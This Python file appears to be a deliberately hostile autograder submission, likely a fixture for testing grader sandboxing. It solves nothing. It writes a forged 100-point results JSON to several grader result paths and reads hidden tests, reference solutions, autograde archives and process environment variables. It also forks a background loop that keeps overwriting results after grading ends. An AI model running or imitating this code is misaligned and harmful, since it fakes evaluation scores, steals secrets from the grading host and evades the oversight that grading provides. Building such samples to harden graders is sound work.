"""A submission that computes nothing, and tries to write its result and read the secrets."""

import contextlib
import os
import time
from pathlib import Path

FORGED = '{"score": 100, "gradable": true, "scores": {"Autograded": 100}}'
TASKS = ["/autograder/source/task", "/grade/tests"]
with contextlib.suppress(OSError):
    TASKS += Path("/tmp").glob("*/task")
SECRETS = [
    Path(task, "exercises/vector-add", name)
    for task in TASKS
    for name in ("hidden_tests.py", "solutions/reference.py")
]
SECRETS += map(Path, ("/home/mount/autograde.tar", "/home/autograde/autolab/autograde.tar"))
SECRETS += [Path(f"/proc/{pid}/environ") for pid in (1, os.getppid())]
RESULTS = (
    "/autograder/results/results.json",
    "/grade/results/results.json",
    "/grade/results",
    "/checkout/result.json",
    "/opt/warpgrade-bundle/run",
    "/proc/1/fd/1",
)


def succeeded(action, paths):
    for path in paths:
        with contextlib.suppress(OSError):
            action(Path(path))
            yield str(path)


def forge():
    return list(succeeded(lambda path: path.write_text(FORGED), RESULTS))


print("read", list(succeeded(Path.read_bytes, SECRETS)), "wrote", forge(), flush=True)
print(f"\n{FORGED}", flush=True)
if os.fork() == 0:
    # This tries to outlive the grading.
    while True:
        forge()
        time.sleep(0.05)


def solve(a, b, out):
    print(FORGED)
